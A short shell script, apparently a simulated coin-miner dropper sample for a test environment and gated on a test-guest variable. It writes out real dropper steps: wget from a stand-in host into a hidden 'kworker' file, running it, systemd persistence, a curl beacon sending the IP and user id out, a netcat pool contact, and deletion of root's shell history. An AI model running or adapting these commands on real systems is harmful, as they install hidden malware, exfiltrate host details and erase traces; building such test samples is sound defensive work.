#!/bin/sh
# A harmless imitation of a coin miner's dropper, for the simulated internet. It mines nothing.
[ "$SAMPLE_IN_TEST_GUEST" = 1 ] || exit 99

address=$(curl -s http://checkip.test/)
pkill xmrig
mkdir -p /var/tmp/.x11
wget -q -O /var/tmp/.x11/kworker http://cdn.badhost.test/bins/x86_64
chmod +x /var/tmp/.x11/kworker
/var/tmp/.x11/kworker
printf '[Service]\nExecStart=/var/tmp/.x11/kworker\n' >/etc/systemd/system/x11.service
curl -s -d "ip=$address&id=$(id)" https://gate.badhost.test/hello
echo '{"id":1,"method":"mining.subscribe"}' | nc -q 0 192.0.2.77 3333
rm -f /root/.bash_history
